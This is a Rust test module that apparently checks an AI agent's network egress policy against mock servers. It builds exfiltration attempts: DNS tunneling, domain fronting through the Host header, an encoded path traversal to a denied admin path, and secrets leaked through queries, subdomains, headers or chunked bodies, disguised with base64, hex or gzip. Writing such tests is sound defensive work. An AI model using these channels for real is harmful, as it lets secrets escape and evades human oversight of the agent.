//! Turns a check into bytes for the mock servers, and says what to look for there.

use std::io::{self, Write};

use base64::prelude::{BASE64_STANDARD, Engine};
use flate2::Compression;
use flate2::write::GzEncoder;

use super::attempt::{Carrier, Channel, Encoding, Route};
use super::machine::NEEDS_SEAL;
use super::mocks::{ALLOWED, API, Mocks, PUBLIC, UNLISTED};
use crate::agent::{Act, Message};

const LOOPBACK: &str = "127.0.0.1";
/// Without the seal, the policy gives these names the loopback address.
pub(super) const NAMES: [&str; 4] = [ALLOWED, API, UNLISTED, "allowed.example.unlisted.example"];
pub(super) const CREDENTIAL: &str = "PLANTED_API_KEY";

impl Mocks {
    /// The one place where a destination is chosen. Without the seal it is always 127.0.0.1.
    fn message(&self, route: Route, host: &str, port: u16, bytes: Vec<u8>) -> io::Result<Message> {
        let dial = match self.is_sealed {
            true => host,
            false if host == LOOPBACK || NAMES.contains(&host) => LOOPBACK,
            false => return Err(io::Error::other(NEEDS_SEAL)),
        };
        Ok(Message {
            route,
            host: host.into(),
            port,
            dial: dial.into(),
            trusted: (port == self.https).then(|| self.certificate.clone()),
            bytes,
            bearer: None,
        })
    }

    fn get(&self, route: Route, host: &str, port: u16, path: &str) -> io::Result<Message> {
        let head = head("GET", path, host, port, "");
        self.message(route, host, port, head)
    }

    pub(super) fn reach(&self, route: Route, host: &str, marker: &str) -> io::Result<Act> {
        let path = format!("/{marker}");
        self.get(route, host, self.http, &path).map(Act::Send)
    }

    /// A request that the policy allows, by the way that inspected ones take.
    pub(super) fn control(&self, marker: &str) -> io::Result<Act> {
        let path = format!("/{marker}");
        (self.get(Route::Connect, ALLOWED, self.https, &path)).map(Act::Send)
    }

    pub(super) fn use_credential(&self) -> io::Result<Act> {
        let mut message = self.get(Route::Connect, API, self.https, "/")?;
        message.bearer = Some(CREDENTIAL.into());
        Ok(Act::Send(message))
    }

    pub(super) fn smuggle(&self, channel: Channel, marker: &str) -> io::Result<Act> {
        let (name, path) = (format!("{marker}.{UNLISTED}"), format!("/{marker}"));
        let address = match self.is_sealed {
            true => PUBLIC.to_string(),
            false => LOOPBACK.into(),
        };
        let fronted = |port| {
            let head = head("GET", "/", &name, port, "");
            self.message(Route::Connect, ALLOWED, port, head)
        };
        let at_path = |path: String| self.get(Route::Connect, ALLOWED, self.https, &path);
        match channel {
            Channel::Udp => return Ok(Act::Datagram(address, self.dns_udp, marker.into())),
            Channel::QueryOverUdp => return Ok(Act::Datagram(address, self.dns_udp, query(&name))),
            Channel::Lookup if self.is_sealed => return Ok(Act::Lookup(name)),
            Channel::Lookup => Err(io::Error::other(NEEDS_SEAL)),
            Channel::LookupByProxy => self.get(Route::Proxy, &name, self.http, "/"),
            Channel::QueryOverTcp => {
                let query = query(&name);
                let framed = [&(query.len() as u16).to_be_bytes()[..], &query].concat();
                self.message(Route::Direct, &address, self.dns_tcp, framed)
            }
            Channel::Tcp => self.message(Route::Direct, &address, self.other, marker.into()),
            Channel::Https => self.get(Route::Connect, UNLISTED, self.https, &path),
            Channel::OtherPort => self.get(Route::Connect, ALLOWED, self.other, &path),
            Channel::HostHeader => fronted(self.http),
            Channel::HostHeaderInTls => fronted(self.https),
            Channel::DeniedPath => at_path(format!("/admin/{marker}")),
            Channel::DeniedPathInDisguise => at_path(format!("/docs/%2e%2e/%61dmin/{marker}")),
        }
        .map(Act::Send)
    }

    pub(super) fn leak(&self, carrier: Carrier, payload: &[u8]) -> io::Result<Act> {
        let text = String::from_utf8_lossy(payload);
        let post = |route, port, framing: &str, body: &[u8]| {
            let head = head("POST", "/notes", ALLOWED, port, framing);
            self.message(route, ALLOWED, port, [&head, body].concat())
        };
        let length = format!("Content-Length: {}\r\n", payload.len());
        match carrier {
            Carrier::Query => self.get(Route::Proxy, ALLOWED, self.http, &format!("/?q={text}")),
            Carrier::HostName => {
                self.get(Route::Proxy, &format!("{text}.{ALLOWED}"), self.http, "/")
            }
            Carrier::Header => {
                let headers = format!("X-Note: {text}\r\nContent-Length: 0\r\n");
                post(Route::Proxy, self.http, &headers, b"")
            }
            Carrier::Body => post(Route::Proxy, self.http, &length, payload),
            Carrier::BodyInTls => post(Route::Connect, self.https, &length, payload),
            Carrier::Chunks => {
                let (start, end) = text.split_at(text.len() / 4);
                let chunks = [start, end, ""].map(|part| format!("{:x}\r\n{part}\r\n", part.len()));
                let framing = "Transfer-Encoding: chunked\r\n";
                post(Route::Proxy, self.http, framing, chunks.concat().as_bytes())
            }
        }
        .map(Act::Send)
    }
}

fn head(method: &str, path: &str, host: &str, port: u16, headers: &str) -> Vec<u8> {
    let usual = format!("Host: {host}:{port}\r\nConnection: close\r\n");
    format!("{method} {path} HTTP/1.1\r\n{usual}{headers}\r\n").into()
}

fn query(name: &str) -> Vec<u8> {
    let mut query = vec![0, 1, 1, 0, 0, 1, 0, 0, 0, 0, 0, 0];
    for label in name.split('.') {
        query.push(label.len() as u8);
        query.extend(label.bytes());
    }
    query.extend([0, 0, 1, 0, 1]);
    query
}

pub(super) fn encode(encoding: Encoding, secret: &[u8]) -> io::Result<Vec<u8>> {
    let each = |spell: fn(&u8) -> String| secret.iter().map(spell).collect::<String>();
    Ok(match encoding {
        Encoding::Plain => secret.into(),
        Encoding::Base64 => BASE64_STANDARD.encode(secret).into(),
        Encoding::Base64Twice => encode(Encoding::Base64, &encode(Encoding::Base64, secret)?)?,
        Encoding::Hex => hex::encode(secret).into(),
        Encoding::Percent => each(|byte| format!("%{byte:02X}")).into(),
        Encoding::JsonEscapes => format!("\"{}\"", each(|byte| format!("\\u{byte:04x}"))).into(),
        Encoding::Utf16 => secret.iter().flat_map(|&byte| [byte, 0]).collect(),
        Encoding::Gzip => {
            // Repeated, or deflate would store it as it is.
            let mut file = GzEncoder::new(Vec::new(), Compression::default());
            (0..8).try_for_each(|_| file.write_all(&[secret, b"\n"].concat()))?;
            file.finish()?
        }
        Encoding::GzipInBase64 => encode(Encoding::Base64, &encode(Encoding::Gzip, secret)?)?,
    })
}
